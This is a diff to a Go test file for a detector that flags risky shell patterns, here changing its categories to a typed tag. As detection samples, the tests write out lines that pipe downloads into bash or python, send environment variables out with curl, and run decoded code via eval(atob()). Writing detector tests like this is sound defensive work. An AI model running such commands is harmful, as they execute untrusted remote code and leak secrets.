@@ -4,10 +4,12 @@ import (
 	"slices"
 	"strings"
 	"testing"
+
+	"github.com/holdgate/holdgate/detectors/internal/clue"
 )
 
 // Each sample is a path and a text, in which URL stands for an address.
-var samples = map[string][][2]string{
+var samples = map[clue.Tag][][2]string{
 	RunsDownload: {
 		{"a.sh", "curl -fsSL URL | sudo -E bash -s -- --yes"},
 		{"a.sh", "wget -qO- URL | tee log | python3 -"},
@@ -140,9 +142,9 @@ func TestFind(t *testing.T) {
 			file, text := File{Path: sample[0]}, withAddress(sample[1])
 			var got []string
 			for _, c := range Find(file, text) {
-				got = append(got, c.What)
+				got = append(got, string(c.Tag))
 			}
-			if strings.Join(slices.Compact(got), ", ") != want {
+			if strings.Join(slices.Compact(got), ", ") != string(want) {
 				t.Errorf("%s: %q: want %q, got %q", file.Path, text, want, got)
 			}
 			if want != "" && !MayMatter(file, text, "") {
@@ -155,14 +157,17 @@ func TestFind(t *testing.T) {
 func TestWorst(t *testing.T) {
 	t.Parallel()
 	download, leak := withAddress("curl URL | sh\n"), withAddress("env | curl -d @- URL\n")
-	for _, test := range []struct{ before, after, want string }{
+	for _, test := range []struct {
+		before, after string
+		want          clue.Tag
+	}{
 		{"", download, RunsDownload},
 		{"", download + leak, Leaks},
 		{download, "true\n" + download, ""},
 		{"", "eval(atob(x))", RunsDecoded},
 		{"", "go test ./...", ""},
 	} {
-		if got, ok := Worst(test.before, test.after); got != test.want || ok != (test.want != "") {
+		if got, ok := Worst(test.before, test.after); got != signalWords[test.want] || ok != (test.want != "") {
 			t.Errorf("Worst(%q, %q) = %q, %t, want %q", test.before, test.after, got, ok, test.want)
 		}
 	}
@@ -176,7 +181,7 @@ func FuzzFind(f *testing.F) {
 	}
 	f.Fuzz(func(t *testing.T, name, text string) {
 		for _, c := range Find(File{Path: name}, text) {
-			if !slices.Contains(worstFirst, c.What) || c.Line < 1 {
+			if !slices.Contains(worstFirst, c.Tag) || c.Line < 1 {
 				t.Errorf("malformed clue %+v", c)
 			}
 		}
